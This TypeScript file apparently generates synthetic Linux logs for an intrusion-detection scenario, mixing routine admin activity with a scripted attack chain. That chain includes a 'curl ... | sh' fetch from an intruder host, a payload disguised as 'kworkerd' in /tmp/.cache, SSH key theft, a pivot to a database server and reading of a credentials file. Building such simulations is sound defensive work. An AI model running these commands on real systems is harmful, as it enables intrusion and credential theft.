import { LinuxHost, type Account } from './linux-host.ts';
import { ADDRESSES, at, DAY_START, Dice, every, MINUTE, SECOND, STEPS } from './scene.ts';

const ROOT: Account = { name: 'root', uid: 0 };
const SHOP: Account = { name: 'shop', uid: 998 };
const DEPLOY: Account = { name: 'deploy', uid: 1001 };
const BACKUP: Account = { name: 'svc-backup', uid: 1002 };

type Command = readonly [path: string, ...args: string[]];

const ADMIN_COMMANDS: readonly [Command, ...Command[]] = [
  ['/usr/bin/ls', '-l', '/opt/shop/releases'],
  ['/usr/bin/tail', '-n', '200', '/var/log/syslog'],
  ['/usr/bin/systemctl', 'status'],
  ['/usr/bin/df', '-h'],
  ['/usr/bin/cat', '/opt/shop/VERSION'],
  ['/usr/bin/curl', '-s', 'http://localhost:8080/health'],
];

function ordinaryDay(host: LinuxHost, dice: Dice): void {
  const cron = host.run(DAY_START + SECOND, 1, ROOT, '/usr/sbin/cron', '-f');
  for (const time of every(10 * MINUTE, DAY_START + 10 * MINUTE)) {
    const shell = host.run(
      time + dice.between(900, 1400),
      cron,
      ROOT,
      '/usr/bin/sh',
      '-c',
      'df -P | logger -t disks',
    );
    host.run(time + 1500, shell, ROOT, '/usr/bin/df', '-P');
    host.run(time + 1504, shell, ROOT, '/usr/bin/logger', '-t', 'disks');
  }
  for (const time of dice.times(9)) {
    const shell = host.login(time, dice.between(2, 4) * MINUTE, DEPLOY, ADDRESSES.deployer);
    for (let step = 1; step <= 6; step++) {
      host.run(
        time + step * 15 * SECOND + dice.between(0, 9000),
        shell,
        DEPLOY,
        ...dice.pick(ADMIN_COMMANDS),
      );
    }
  }
}

function webServer(dice: Dice): LinuxHost {
  const host = new LinuxHost('web-01', dice);
  ordinaryDay(host, dice);
  for (const time of dice.times(110)) {
    const user = dice.pick(['admin', 'test', 'oracle', 'guest', 'ftpuser', 'support']);
    host.guess(time, user, `203.0.113.${dice.pick([7, 23, 140, 188, 201])}`);
  }

  const java = host.run(DAY_START + 4 * SECOND, 1, SHOP, '/usr/bin/java', '-jar', '/opt/shop/shop.jar');
  const { exploit, databaseLogin } = STEPS;
  const address = `http://${ADDRESSES.intruder}:8000`;
  const dropper = host.run(exploit + 1200, java, SHOP, '/usr/bin/sh', '-c', `curl -s ${address}/setup | sh`);
  host.run(exploit + 1230, dropper, SHOP, '/usr/bin/curl', '-s', `${address}/setup`);
  const script = host.run(exploit + 1236, dropper, SHOP, '/usr/bin/sh');
  host.run(exploit + 1900, script, SHOP, '/usr/bin/curl', '-so', '/tmp/.cache/kworkerd', `${address}/agent`);
  host.run(exploit + 3100, script, SHOP, '/usr/bin/chmod', '+x', '/tmp/.cache/kworkerd');
  const agent = host.run(exploit + 3150, script, SHOP, '/tmp/.cache/kworkerd');
  host.run(exploit + 2 * MINUTE, agent, SHOP, '/usr/bin/id');
  host.run(exploit + 6 * MINUTE, agent, SHOP, '/usr/bin/find', '/opt', '-name', 'id_*');
  const key = '/opt/shop/backup/id_ed25519';
  host.run(
    databaseLogin - 700,
    agent,
    SHOP,
    '/usr/bin/ssh',
    '-i',
    key,
    `${BACKUP.name}@${ADDRESSES.database}`,
  );
  return host;
}

function databaseServer(dice: Dice): LinuxHost {
  const host = new LinuxHost('db-01', dice);
  ordinaryDay(host, dice);
  for (const time of every(30 * MINUTE, at('06:15:00'))) {
    const shell = host.login(
      time + dice.between(0, 2000),
      dice.between(40, 70) * SECOND,
      BACKUP,
      ADDRESSES.backup,
    );
    host.run(time + 3 * SECOND, shell, BACKUP, '/usr/bin/pg_dump', '--format=custom', 'shop');
  }

  const { databaseLogin, fileServerLogin } = STEPS;
  const shell = host.login(databaseLogin, 27 * MINUTE, BACKUP, ADDRESSES.web);
  const secrets = '/etc/backup/fs-01.credentials';
  host.run(databaseLogin + 40 * SECOND, shell, BACKUP, '/usr/bin/ls', '-l', '/etc/backup');
  host.run(databaseLogin + 75 * SECOND, shell, BACKUP, '/usr/bin/cat', secrets);
  host.run(
    fileServerLogin - 900,
    shell,
    BACKUP,
    '/usr/bin/python3',
    '/dev/shm/wmi.py',
    '-A',
    secrets,
    ADDRESSES.files,
  );
  return host;
}

export function linuxLogs(): [name: string, text: string][] {
  const dice = new Dice(2);
  return [...webServer(dice).logs(), ...databaseServer(dice).logs()];
}
